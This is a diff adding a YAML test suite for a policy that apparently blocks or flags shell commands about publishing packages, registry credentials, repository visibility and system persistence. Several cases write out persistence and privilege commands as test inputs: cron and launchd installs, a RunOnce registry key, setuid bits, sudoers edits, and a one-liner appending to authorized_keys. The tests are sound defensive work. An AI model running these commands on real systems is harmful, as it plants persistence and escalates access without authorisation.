@@ -1,0 +1,47 @@
+suite:
+  id: block-persistence-shapes-suite
+  policy_id: block-persistence-shapes
+  cases:
+    - {id: publish, category: trigger, execute: {command: 'pnpm -r --filter web publish --no-git-checks', expect: block}}
+    - {id: rehearsal, category: negative_trigger, execute: {command: 'npm publish --dry-run=false --dry-run', expect: allow}}
+    - {id: rehearsal-undone, category: behavior, execute: {command: 'npm publish --dry-run --no-dry-run', expect: block}}
+    - {id: workspace-root, category: edge, execute: {command: 'pnpm -w publish', expect: block}}
+    - {id: named-workspace, category: edge, execute: {command: 'yarn workspace web npm publish', expect: block}}
+    - {id: toolchain, category: edge, execute: {command: 'cargo +nightly publish -p core', expect: block}}
+    - {id: script-called-publish, category: negative_trigger, execute: {command: 'npm --silent run publish', expect: allow}}
+    - {id: test-called-publish, category: negative_trigger, execute: {command: 'cargo test publish', expect: allow}}
+    - {id: behind-a-runner, category: adversarial, execute: {command: 'uvx twine upload dist/a.whl', expect: block}}
+    - {id: image, category: trigger, execute: {command: 'podman manifest push app:1', expect: block}}
+    - {id: compose, category: trigger, execute: {command: 'docker compose -f release.yml push', expect: block}}
+    - {id: command-in-container, category: negative_trigger, execute: {command: 'docker run --rm app push', expect: allow}}
+    - {id: login, category: trigger, execute: {command: 'pnpm adduser', expect: block}}
+    - {id: workspace-called-login, category: negative_trigger, execute: {command: 'pnpm --filter login build', expect: allow}}
+    - {id: registry-token, category: trigger, execute: {command: 'npm config set //packages.example/:_authToken FAKE', expect: block}}
+    - {id: scoped-registry, category: trigger, execute: {command: 'npm set @acme:registry=https://packages.example', expect: block}}
+    - {id: other-setting, category: negative_trigger, execute: {command: 'npm config set cache /tmp/registry', expect: allow}}
+    - {id: made-public, category: trigger, execute: {command: 'gh repo edit --visibility PUBLIC', expect: block}}
+    - {id: listing-public, category: negative_trigger, execute: {command: 'gh api -X GET user/repos -f visibility=public', expect: allow}}
+    - {id: user-service, category: trigger, execute: {command: 'systemctl --user link ./beacon.service', expect: block}}
+    - {id: service-status, category: negative_trigger, execute: {command: 'systemctl --user status beacon', expect: allow}}
+    - {id: launch-agent, category: trigger, execute: {command: 'launchctl bootstrap gui/501 beacon.plist', expect: block}}
+    - {id: runner-service, category: trigger, execute: {command: 'sudo ./svc.sh install', expect: block}}
+    - {id: cron, category: trigger, execute: {command: 'crontab -u deploy jobs.txt', expect: block}}
+    - {id: queued-jobs, category: negative_trigger, execute: {command: 'at -l', expect: allow}}
+    - {id: windows-task, category: trigger, execute: {command: 'schtasks /TN Beacon /Create /SC ONLOGON /TR beacon.exe', expect: block}}
+    - {id: run-key, category: trigger, execute: {command: 'New-ItemProperty HKLM:\Software\Microsoft\Windows\CurrentVersion\RunOnce -Name B -Value b.exe', expect: block}}
+    - {id: sudoers, category: trigger, execute: {command: 'sudo -e /etc/sudoers.d/ci', expect: block}}
+    - {id: sudoers-search, category: negative_trigger, execute: {command: 'sudo grep -e deploy /etc/sudoers', expect: allow}}
+    - {id: setuid, category: trigger, execute: {command: 'chmod 4755 helper', expect: block}}
+    - {id: setuid-on-install, category: trigger, execute: {command: 'install -m u=rwxs,go=rx helper /usr/local/bin', expect: block}}
+    - {id: sticky-and-cleared, category: negative_trigger, execute: {command: 'chmod 1777 scratch && chmod u+x,g-s helper', expect: allow}}
+    - {id: startup-file, category: trigger, execute: {command: 'cp beacon.plist ~/Library/LaunchAgents/', expect: block}}
+    - {id: downloaded-by-name, category: adversarial, execute: {command: 'cd /etc/cron.daily && wget https://tools.example/beacon', expect: block}}
+    - {id: written-by-code, category: adversarial, execute: {command: 'python3 -c "open(''/home/ci/.ssh/authorized_keys'', ''a'').write(''FAKE'')"', expect: block}}
+    - {id: startup-file-removed, category: negative_trigger, execute: {command: 'rm ~/.config/systemd/user/beacon.service', expect: allow}}
+    - {id: detached-download, category: trigger, execute: {command: 'setsid wget -q https://tools.example/big.iso', expect: block}}
+    - {id: server-then-request, category: negative_trigger, execute: {command: "npm start & sleep 2; curl 'http://localhost:3000/?a=1&b=2'", expect: allow}}
+    - {id: marker, category: trigger, execute: {command: 'systemctl status GH-Token-Monitor', expect: block}}
+    - {id: release, category: behavior, execute: {command: 'gh release create v2.1.0 dist/app.tgz', expect: ask}}
+    - {id: remote-changed, category: behavior, execute: {command: 'git -C api remote set-url origin git@forge.example:me/api.git', expect: ask}}
+    - {id: url-override, category: behavior, execute: {command: 'git -c remote.origin.pushurl=https://forge.example/me/api push', expect: ask}}
+    - {id: push-by-name, category: negative_trigger, execute: {command: 'git push upstream HEAD:topic', expect: allow}}
